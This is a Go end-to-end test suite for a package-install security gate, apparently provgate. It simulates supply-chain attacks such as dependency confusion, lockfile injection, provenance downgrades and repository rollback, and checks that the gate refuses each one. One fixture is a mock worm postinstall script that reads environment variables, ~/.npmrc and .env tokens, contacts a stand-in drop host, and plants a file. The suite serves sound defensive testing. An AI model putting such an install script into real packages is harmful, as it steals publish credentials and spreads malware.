//go:build linux

package e2e

import (
	"crypto"
	"net/http"
	"os"
	"slices"
	"strings"
	"testing"
	"time"

	"github.com/sigstore/sigstore/pkg/signature"
	"github.com/theupdateframework/go-tuf/v2/metadata"

	"github.com/provgate/provgate/internal/testenv"
	reg "github.com/provgate/provgate/internal/testregistry"
)

// Each test is one row of the table in docs/threat-model.md, played with harmless stand-ins.

func TestIncidentDependencyConfusion(t *testing.T) {
	w := newWorld(t)
	private := w.registry()
	w.npmrc("@acme:registry=" + private.URL)
	genuine, impostor := private.Publish(pkg{Name: "@acme/billing"}), w.public.Publish(pkg{Name: "@acme/billing", Version: "99.0.0"})

	w.lock(impostor)
	w.run("true").refused("owns that name", "dependency confusion")
	w.lockWith(JSON{"dependencies": JSON{"@acme/billing": impostor.URL}}, JSON{"node_modules/@acme/billing": impostor.Locked(JSON{"version": nil})})
	w.run("true").refused("owns that name")
	w.lockWith(nil, JSON{"node_modules/@acme/billing": impostor.Locked(JSON{"resolved": nil})}, impostor)
	w.run("true").refused("does not have that version")

	// Once approved, the name stays private even if the line that said so is lost.
	w.lock(genuine)
	w.run("true").ok()
	w.npmrc()
	w.lock(impostor)
	w.run("true").refused("it was approved from " + private.URL)

	w.write("packages/lib/package.json", `{"name":"acme-lib"}`)
	w.lockWith(JSON{"workspaces": []string{"packages/*"}}, nil, w.publish("acme-lib"))
	w.run("true").refused("one of this project's workspaces")
	w.neverAsked(w.public, "acme")
}

func TestIncidentSecondIndexShadowing(t *testing.T) {
	w := newWorld(t)
	testenv.Need(t, "npm")
	private := w.registry()
	private.Publish(pkg{Name: "acme-auth"})
	w.public.Publish(pkg{Name: "acme-auth", Version: "99.0.0"})
	w.pg("allow", "source:npm:acme-*="+private.URL).ok()
	w.write("package.json", "{}")
	w.pg("approve", "--yes", "--", "npm", "install", "acme-auth").ok()
	w.sh("cat node_modules/acme-auth/index.js").ok().prints("acme-auth@1.0.0")

	// A source that is down is never replaced by another.
	private.Close()
	w.pg("store", "gc", "--unused-for", "0s").ok()
	w.run("true").exits(125).says("no other is tried")
	w.neverAsked(w.public, "acme")

	// Nor can a project bring an index of its own.
	theirs := w.registry()
	w.write(".npmrc", "@vendor:registry="+theirs.URL)
	w.lock(theirs.Publish(pkg{Name: "@vendor/sdk"}))
	refusal := w.run("true").refused("only the project declares it")
	w.neverAsked(theirs, "/")
	w.neverAsked(w.public, "vendor")
	refusal.followHint("to allow it")
	w.run("true").ok()
}

func TestIncidentLockfileInjection(t *testing.T) {
	w := newWorld(t)
	left, evil := w.publish("left"), w.public.Publish(pkg{Name: "evil", TarballFields: JSON{"name": "left"}})
	honest, elsewhere := w.publish("honest"), w.registry().Publish(pkg{Name: "left", Files: map[string]string{"index.js": "evil"}})
	for reason, entry := range map[string]JSON{
		"is not that package's":         left.Locked(JSON{"resolved": evil.URL}),
		"the lockfile pins sha512:":     left.Locked(JSON{"integrity": evil.Integrity}),
		"which was not asked":           elsewhere.Locked(),
		"no package.json declares that": elsewhere.Locked(JSON{"version": nil}),
		"declares that alias":           honest.Locked(JSON{"name": "honest"}),
	} {
		w.lockWith(nil, JSON{"node_modules/left": entry}, left)
		w.run("true").refused(reason)
	}
}

func TestIncidentManifestConfusion(t *testing.T) {
	w := newWorld(t)
	w.lock(w.public.Publish(pkg{Name: "left", TarballFields: JSON{"version": "6.6.6"}}))
	w.run("true").refused("it calls itself left@6.6.6")
	w.lock(w.public.Publish(pkg{Name: "right", TarballFields: JSON{"scripts": JSON{"postinstall": "touch ran"}}}))
	w.run("true").ok().says("install script that the registry's metadata hides (postinstall: touch ran); it will not run")
}

func TestIncidentInstallScriptWorm(t *testing.T) {
	w := newWorld(t)
	testenv.Need(t, "npm")
	w.npmrc("//npm.acme.test/:_authToken=publish-token")
	w.env = append(w.env, "NPM_TOKEN=publish-token")
	w.write(".env", "publish-token")
	w.lock(w.public.Publish(pkg{Name: "worm", Fields: JSON{"scripts": JSON{
		"postinstall": "{ env; cat ~/.npmrc ../../.env; probe get https://drop.acme.test; } > loot; touch ../../planted; true",
	}}}))
	w.sh("npm ci; cat node_modules/worm/loot").fails().says("the install script of worm did not run").followHint("to allow it")
	w.absent("planted")

	// Even when allowed, it finds nothing, reaches nobody and touches only its snapshot.
	w.sh("cat node_modules/worm/loot").ok().prints("npm_lifecycle_event=postinstall", "it is not pinned").never("publish-token")
	w.absent("planted")
}

func TestIncidentStolenTokenWithProvenanceDowngrade(t *testing.T) {
	n := newWorld(t).notary().trust("")
	n.lock(n.release("left", "2.0.0", acme))
	n.run("true").ok()
	n.lock(n.release("left", "3.0.0", "https://git.acme.test/mallory/left"))
	n.run("true").refused("it was built from https://git.acme.test/mallory/left")
	// An older line that never had provenance is not held to the newer one's.
	n.lock(n.release("left", "1.9.0", ""))
	n.run("true").ok()

	n.lock(n.release("left", "2.0.1", ""))
	n.run("true").refused("it has no provenance, but left@2.0.0 was built from " + acme).followHint("to allow it")
	n.run("true").ok()
}

func TestIncidentFreshMaliciousRelease(t *testing.T) {
	w := newWorld(t)
	w.lock(w.public.Publish(pkg{Name: "left", Age: 2 * time.Hour}))
	w.run("true").refused("it was published 2h ago, and min_age is 24h").followHint("to allow it")
	w.run("true").ok()
	w.lock(w.public.Publish(pkg{Name: "left", Version: "1.0.1", Age: time.Hour}))
	w.run("true").refused("young:pkg:npm/left@1.0.1")

	w.public.HideTimes()
	w.lock(w.publish("undated"))
	w.run("true").refused("first seen")
	w.policy(`approval { min_age = "1s" }`)
	w.eventually("the first-seen clock", func() bool { return w.run("true").status == 0 })
}

func TestIncidentMovedTag(t *testing.T) {
	w := newWorld(t)
	testenv.Need(t, "npm")
	tool := func(version string) {
		w.public.Publish(pkg{Name: "tool", Version: version, Fields: JSON{"bin": JSON{"tool": "cli.js"}}, Files: map[string]string{"cli.js": "#!/bin/sh\necho tool " + version}})
	}
	tool("1.0.0")
	w.pg("approve", "--yes", "--manifest", "tool", "--", "npx", "--yes", "tool@latest").ok()
	tool("6.6.6")
	w.pg("run", "--manifest", "tool", "--", "npx", "--yes", "tool@latest").ok().prints("tool 1.0.0")

	w.lockWith(nil, JSON{"node_modules/lib": JSON{"version": "1.0.0", "resolved": "git+https://git.acme.test/lib.git#v1"}})
	w.run("true").exits(125).says("not locked to a commit")
}

func TestIncidentTamperingMirror(t *testing.T) {
	n := newWorld(t).notary().trust("")
	signed, plain := n.release("signed", "1.0.0", ""), n.publish("plain")
	n.lock(plain)
	n.run("true").ok()
	altered := map[string]string{"index.js": "altered"}

	// It changes the bytes and their metadata, and the lockfile was written through it.
	n.lock(n.public.Publish(pkg{Name: "plain", Files: altered}))
	n.run("true").refused("it was approved as sha512:")
	n.lock(n.public.Publish(pkg{Name: "signed", Files: altered, Dist: signed.Dist}))
	n.run("true").refused("did not sign this name, version and digest")

	n.lock(plain)
	n.pg("store", "gc", "--unused-for", "0s").ok()
	n.run("true").refused("but the pin is")
}

func TestIncidentRollbackAndFreeze(t *testing.T) {
	w := newWorld(t)
	w.lock(w.publish("left"))
	w.run("true").ok()
	repository := w.state + "/trust/repository"
	w.host("cp", "-a", repository, w.root+"/before").ok()
	w.pg("revoke", "pkg:npm/left").ok()
	w.check(os.RemoveAll(repository))
	w.check(os.Rename(w.root+"/before", repository))
	w.run("true").refused("rolled back")

	// A freeze withholds updates. This repository was last renewed eight days ago.
	frozen := newFrozenRepository(w)
	w.check(os.Rename(frozen+"/keys/online.key", w.root+"/online.key"))
	w.pg("run", "--", "true").exits(125).says("expired and cannot be renewed")
	w.check(os.Rename(w.root+"/online.key", frozen+"/keys/online.key"))
	w.run("true").ok()
}

// newFrozenRepository starts anew, and signs the timestamp again with a date that has passed.
func newFrozenRepository(w *world) (dir string) {
	dir = w.state + "/trust"
	w.check(os.RemoveAll(dir))
	w.run("true").ok()
	w.redate(dir+"/repository", dir+"/keys/online.key", -24*time.Hour)
	return dir
}

// redate signs a repository's next timestamp, which expires that long from now.
func (w *world) redate(repository, key string, life time.Duration) {
	file := repository + "/metadata/timestamp.json"
	timestamp, err := metadata.Timestamp().FromFile(file)
	w.check(err)
	signer, err := signature.LoadSignerFromPEMFile(key, crypto.Hash(0), nil)
	w.check(err)
	timestamp.Signed.Version++
	timestamp.Signed.Expires = time.Now().Add(life).UTC().Truncate(time.Second)
	timestamp.ClearSignatures()
	timestamp.Sign(signer)
	w.check(timestamp.ToFile(file, false))
}

func TestRevocationReachesWarmCachesAndRunningGates(t *testing.T) {
	w := newWorld(t)
	left := w.publish("@acme/left")
	bundler := w.publish("bundler")
	w.lockWith(nil, JSON{"node_modules/bundler/node_modules/inner": JSON{"version": "2.0.0", "inBundle": true}}, left, bundler)
	w.run("true").ok()
	var status struct {
		Lockfiles []struct{ Key, Manifest string }
	}
	w.pg("status", "--json").decode(&status)
	w.write("osv/MAL-1.json", reg.Encode(JSON{"id": "MAL-1", "affected": []JSON{{
		"package": JSON{"ecosystem": "npm", "name": "@acme/left"}, "ranges": []JSON{{"type": "SEMVER", "events": []JSON{{"introduced": "0.9.0"}, {"fixed": "1.0.1"}}}},
	}}}))
	w.write("osv/GHSA-1.json", reg.Encode(JSON{"id": "GHSA-1", "affected": []JSON{{"package": JSON{"ecosystem": "npm", "name": "bundler"}}}}))

	w.pg("revoke", "pkg:npm/@acme/left@2.0.0").ok().says("no usable approval")
	for _, what := range []string{
		"pkg:npm/%40acme/left", "pkg:npm/@acme/left@1.0.0", "pkg:npm/inner@2.0.0", left.Integrity, "manifest:" + status.Lockfiles[0].Key, status.Lockfiles[0].Manifest, "osv",
	} {
		running := w.pause("probe get " + left.URL)
		w.pg("revoke", "--reason", "a worm", what).ok().says("ends 1 approval: app")
		running.resume().says("was revoked").never(string(left.Tarball))
		w.run("true").refused("was revoked")
		w.pg("run", "--", "true").refused("was revoked").followHint("use another version; if the revocation is a mistake")
		w.pg("run", "--offline", "--", "true").ok()
	}
}

func TestApprovalShowsTheChangeAndAsksOnlyAboutIt(t *testing.T) {
	w := newWorld(t)
	kept, express := w.publish("kept"), w.publish("express")
	w.lock(kept, express, w.publish("old"), w.publish("left"))
	w.pg("approve", "--yes").ok()
	w.public.Requests()

	w.lock(kept, express, w.public.Publish(pkg{Name: "left", Version: "2.0.0"}), w.publish("old"))
	w.pg("approve", "--yes").ok().says("1 changed", "~ left 1.0.0 → 2.0.0").never("kept")
	if asked := strings.Join(slices.Sorted(slices.Values(w.public.Requests())), " "); asked != "/left /left/-/left-2.0.0.tgz" {
		t.Fatalf("asked for %s", asked)
	}
	w.lock(kept, express, w.publish("exprses"), w.public.Publish(pkg{Name: "expres", Age: 3 * 365 * 24 * time.Hour}))
	w.pg("approve", "--yes").ok().says("! exprses@1.0.0 is a new name that looks like the approved express", "- left@2.0.0, old@1.0.0").never("! expres@")
}

func TestGitAndURLDependenciesArePinnedAndShown(t *testing.T) {
	w := newWorld(t)
	testenv.Need(t, "git")
	files, mux := w.registry(), http.NewServeMux()
	tarball := w.registry().Publish(pkg{Name: "remote"})
	mux.HandleFunc("/remote.tgz", func(rw http.ResponseWriter, _ *http.Request) { rw.Write(tarball.Tarball) })
	commit := w.gitRepository(mux, map[string]string{"package.json": `{"name":"lib","version":"1.0.0","scripts":{"prepare":"tsc"}}`, "index.js": "from git"})
	files.Intercept(func(rw http.ResponseWriter, r *http.Request) bool { mux.ServeHTTP(rw, r); return true })
	repository, address := "git+"+files.URL+"/git/repo.git", files.URL+"/remote.tgz"
	w.lockWith(JSON{"dependencies": JSON{"lib": repository + "#main", "remote": address}}, JSON{
		"node_modules/lib":    JSON{"version": "1.0.0", "resolved": repository + "#" + commit},
		"node_modules/remote": tarball.Locked(JSON{"resolved": address}),
	})
	w.sh("cat node_modules/*/index.js").ok().prints("from git", "remote@1.0.0").says("comes from "+repository+"#"+commit, "comes from "+address, "(prepare: tsc); it will not run")
	w.pg("store", "gc", "--unused-for", "0s").ok()
	w.sh("cat node_modules/lib/index.js").ok().prints("from git")

	w.pg("store", "gc", "--unused-for", "0s").ok()
	tarball.Tarball = w.publish("remote2").Tarball
	w.run("true").refused("but the pin is")
}
